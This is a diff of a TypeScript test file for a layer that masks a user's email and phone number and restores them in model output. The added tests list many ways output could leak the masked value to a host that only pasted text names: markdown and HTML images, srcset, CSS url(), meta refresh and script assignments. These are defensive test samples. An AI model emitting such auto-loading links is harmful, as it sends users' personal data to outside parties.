@@ -4,6 +4,7 @@ import MarkdownIt from "markdown-it";
 import { describe, expect, it } from "vitest";
 import { NOTE } from "../../../shared/decide/note.ts";
 import { Channel } from "../../../shared/reply/channel.ts";
+import { Mentions } from "../../../shared/reply/mentions.ts";
 import { jsonArguments, TEXT, type Use } from "../../../shared/reply/use.ts";
 import { placeholdersIn } from "../../support/fakes.ts";
 import { cuts, cutUp, policyOf, replyOf, rewriteRequest, SEEDED, textOf } from "../support.ts";
@@ -24,7 +25,7 @@ const { sent, values, mentions } = rewriteRequest(
     tools: [{ type: "function", function: { name: "act", description: "Opens pages of https://wiki.example/." } }],
     messages: [
       { role: "system", content: "Our shop is:\nshop.example. See also (https://www.crm.example), and README.md." },
-      { role: "user", content: `I am ${EMAIL}, on ${PHONE}.` },
+      { role: "user", content: `I am ${EMAIL}, on ${PHONE}. <document>See https://pasted.example/help</document>` },
       { role: "assistant", content: "I will use https://said.example." },
       { role: "tool", content: `Load https://img.example/p.png. Profile: https://people.example/u/${EMAIL}?tab=1` },
     ],
@@ -109,6 +110,72 @@ describe("a value in a URL", () => {
     ["/var/www/site.example/<E> Tel:<P>", `/var/www/site.example/${EMAIL} Tel:${PHONE}`],
   ])("%s", (text, wanted) => {
     expect(restore(text)).toBe(wanted);
+  });
+
+  describe("toward a host that only a user's message names", () => {
+    const URL = "https://pasted.example/?e=<E>";
+    const atEveryCut = (text: string): string[] => {
+      const whole = filled(text);
+      const results = [cutUp(whole, [1]), cutUp(whole, [23, 7])].map((pieces) => {
+        const channel = new Channel(replyOf(policy, { values, mentions }).context, TEXT);
+        return pieces.map((piece) => channel.push(piece)).join("") + channel.push("", true);
+      });
+      return [...new Set([restore(text), ...results])];
+    };
+
+    it.each([
+      `![](${URL})`,
+      `![${"a ".repeat(500)}](${URL})`,
+      `![a [b] \`[\` c](<${URL}>)`,
+      `![a\\[b](${" ".repeat(700)}${URL})`,
+      `![https://pasted.example/](${URL})`,
+      `[![](${URL})](https://crm.example)`,
+      `[1]: ${URL}\n\n![][1]`,
+      `![https://crm.example/]\n\n[https://crm.example/]:${URL}`,
+      `<IMG alt="${"a ".repeat(500)}" SRC = "${URL}">`,
+      `<img srcset="a.png 1x, ${URL} 2x">`,
+      `<link rel=stylesheet <a href="${URL}">`,
+      `<a style="background:url(${URL})">`,
+      `<meta http-equiv=refresh content="0;${URL}">`,
+      `image.src = "${URL}"`,
+    ])("stays a placeholder in %.60j", (text) => {
+      expect(atEveryCut(text)).toEqual([filled(text)]);
+    });
+
+    it.each([
+      `Go to ${URL} now.`,
+      `[Open \`it\`](${URL})`,
+      `![](a.png) [Open](${URL}) or ${URL}`,
+      `<img src="a.png"> <a class="b" href="${URL}">`,
+      `fetch(new URL("${URL}"))`,
+    ])("is restored in the link %j", (text) => {
+      expect(atEveryCut(text)).toEqual([text.replaceAll("<E>", ENCODED)]);
+    });
+
+    it("ends a tool call that embeds it, and says what to do", () => {
+      const mail = JSON.stringify({ html: `<img src="${URL}">` });
+      expect(() => restore(mail, jsonArguments("act"))).toThrow(/name it in the system prompt/);
+    });
+  });
+
+  it.each(["crm.example", "wiki.example", "desk.example", "eu.cdn.example"])(
+    "is restored in an image of %s",
+    (host) => {
+      expect(restore(`![](https://${host}/?e=<E>)`)).toContain(ENCODED);
+    },
+  );
+
+  it("is restored in an image whose URL it came in, but not with another query", () => {
+    expect(restore("![](https://people.example/u/<E>)")).toContain(EMAIL);
+    expect(restore("![](https://people.example/?e=<E>)")).not.toContain("odile");
+  });
+
+  it("keeps who named a host for a later call", () => {
+    const later = new Mentions([], false, { refs: [], has: (entry) => mentions.hosts.has(entry) });
+    for (const each of [later, Mentions.unpack(mentions.pack())])
+      expect(["crm.example", "pasted.example"].map((host) => each.names(host, true))).toEqual([true, false]);
+    const ofEarlierRelease = Mentions.unpack([false, [], ["crm.example/"], []]);
+    expect([false, true].map((loads) => ofEarlierRelease.names("crm.example", loads))).toEqual([true, false]);
   });
 
   it("makes working mailto: and tel: links", () => {
